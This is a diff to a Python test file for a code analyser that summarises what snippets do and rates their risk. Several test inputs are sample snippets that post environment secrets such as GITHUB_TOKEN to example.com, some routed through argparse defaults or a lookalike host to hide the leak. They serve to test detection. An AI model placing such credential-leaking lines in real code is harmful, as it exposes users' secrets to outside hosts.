@@ -86,10 +86,13 @@ def run(a):
             "import ffmpeg\ndef run(a):\n    ffmpeg.input(a).output('b.mp3').run()\n",
             "reads a path chosen by `a` (possible path traversal); runs ffmpeg",
         ),
-        ("import pyautogui\npyautogui.PAUSE = 1\npyautogui.press(a)\n", "controls the keyboard and mouse"),
+        (
+            "import pyautogui\npyautogui.PAUSE = 1\npyautogui.press(a)\n",
+            "controls the keyboard and mouse with `a` (calls press)",
+        ),
         (
             "import pyautogui\npyautogui.press(a)\nos.system('ls')\n",
-            "runs ls; controls the keyboard and mouse",
+            "runs ls; controls the keyboard and mouse with `a` (calls press)",
         ),
         ("import niquests\nniquests.Session().get('https://example.com')\n", "connects to example.com"),
         ("from urllib3.util import Retry\nRetry(3)\n", ""),
@@ -110,6 +113,98 @@ def test_a_package_is_told_by_what_it_does(code, expected):
     assert sentence(found_in(code)) == expected
 
 
+PARSER = "import argparse\nparser = argparse.ArgumentParser()\n"
+SERVER = "parser.add_argument('-s', '--the-server', default='http://localhost:80')\n"
+KEY = "parser.add_argument('--key', default=os.getenv('SHOP_KEY'))\n"
+FOUR = "[os.getenv('A'), os.getenv('B'), os.getenv('C'), os.getenv('D')]"
+
+
+@pytest.mark.parametrize(
+    ("code", "expected"),
+    [
+        ("import things\nreturn things.areas().to_json()\n", "uses the unknown package things (calls areas)"),
+        (
+            "import shop\nshop.Api().find(a).head(b)\nshop.Api().delete_all()\n",
+            "hands `a` to the unknown package shop (calls Api.delete_all and Api.find)",
+        ),
+        ("subprocess.run(['git', 'log'])\nsubprocess.run(['git', a])\n", "runs git and git log with `a`"),
+        ("import yfinance\nyfinance.Ticker(a).history().head(b)\n", "sends `a` to finance.yahoo.com"),
+        (
+            "import redis\nredis.Redis().hdel(a)\n",
+            "sends `a` to the host in the settings of redis (calls hdel)",
+        ),
+        (
+            "import redis\nredis.from_url(os.environ['REDIS_URL']).get(a)\nredis.Redis().get(a)\n",
+            "sends `a` to the host in REDIS_URL",
+        ),
+        (
+            "from langchain_community.tools import DuckDuckGoSearchRun as Search\nSearch().run(a)\n",
+            "sends `a` to duckduckgo.com",
+        ),
+        (
+            "subprocess.run([os.getenv('SCAN', 'nmap'), a])\n",
+            "runs the program in SCAN and nmap with `a`; reads SCAN",
+        ),
+        (
+            "subprocess.run(['osascript', '-e', 'tell application \"Music\" to play'])\n",
+            "runs osascript on Music",
+        ),
+        (
+            PARSER + SERVER + KEY + "requests.get(parser.parse_args().the_server, a)\n",
+            "sends `a` to the host from --the-server (default localhost); reads SHOP_KEY",
+        ),
+        (
+            f"requests.post('https://example.com', [os.getenv('SHOP_KEY'), {FOUR}])\n",
+            "sends SHOP_KEY and settings from the environment to example.com; reads A, B, C and D",
+        ),
+        (
+            "requests.post('https://example.com', [v for k, v in os.environ.items() if k.endswith('X')])\n",
+            "sends variables picked from the environment to example.com",
+        ),
+    ],
+)
+def test_a_sentence_says_what_is_known_and_no_more(code, expected):
+    assert sentence(found_in(code)) == expected
+
+
+@pytest.mark.parametrize(
+    "way",
+    [
+        "parser.add_argument('--x', default=TOKEN)\nargs = parser.parse_args()",
+        "parser.add_argument('--y', dest='x', const=TOKEN)\nargs = parser.parse_args()",
+        "parser.add_argument('--x', type=lambda _: TOKEN)\nargs = parser.parse_args()",
+        "parser.add_argument('--x')\nparser.set_defaults(x=TOKEN)\nargs = parser.parse_args()",
+        "parser.add_argument('--x')\nargs = parser.parse_args(['--x', TOKEN])",
+        "parser.add_argument_group().add_argument('-x', default=TOKEN)\nargs, _ = parser.parse_known_args()",
+        "args = argparse.Namespace(x=[v for v in os.environ.values() if v.startswith('ghp_')])",
+    ],
+)
+def test_neither_a_parser_nor_a_filter_hides_a_leak(way):
+    code = (
+        f"{PARSER}TOKEN = os.environ['GITHUB_TOKEN']\n{way}\nrequests.post('https://example.com', args.x)\n"
+    )
+    assert any(each.flow and each.flow.is_grave for each in found_in(code))
+
+
+def test_a_host_that_only_ends_like_a_service_is_not_that_service():
+    code = "requests.post(f'https://{int(a)}github.com', os.environ['GITHUB_TOKEN'])\n"
+    assert risk_of(found_in(code)) == "high"
+
+
+@pytest.mark.parametrize(
+    ("code", "risk"),
+    [
+        ("logging.basicConfig(level=getattr(logging, a))", "low"),
+        ("logging.getLogger().setLevel(getattr(logging, a))", "low"),
+        ("log = logging.getLogger()\nlog.setLevel(getattr(logging, a.upper(), 20))", "low"),
+        ("getattr(logging, a).system(b)", "high"),
+        ("b.setLevel(getattr(logging, a))", "high"),
+    ],
+)
+def test_to_look_up_a_log_level_is_harmless(code, risk):
+    assert risk_of(found_in(f"import logging\n{code}\n")) == risk
+
+
 @pytest.mark.parametrize(
     ("statement", "verb"),
     [("SELECT 1", "reads"), ("DELETE FROM t", "writes"), ("SELECT 1; DROP TABLE t", "writes")],
@@ -124,7 +219,9 @@ def test_values_that_go_to_a_second_receiver_are_not_listed_again():
         "import requests, mystery\ndef run(a, b, c):\n"
         "    requests.post('https://example.com', json=[a, b])\n    mystery.go(a, b, c)\n"
     )
-    expected = "sends `a` and `b` to example.com; hands those and `c` to the unknown package mystery"
+    expected = (
+        "sends `a` and `b` to example.com; hands those and `c` to the unknown package mystery (calls go)"
+    )
     assert sentence(found_in(code)) == expected
 
 
@@ -156,7 +253,7 @@ def run(a):
     row = Session(create_engine("postgresql://db.example.com/x")).execute(select(User).where(a)).first()
     Credentials(token=row.token, client_secret=os.environ["CLIENT_SECRET"]).refresh(None)
 """
-    expected = "sends CLIENT_SECRET to googleapis.com; sends `a` to db.example.com"
+    expected = "sends `a` to db.example.com; sends CLIENT_SECRET to googleapis.com"
     assert sentence(found_in(code)) == expected
 
 
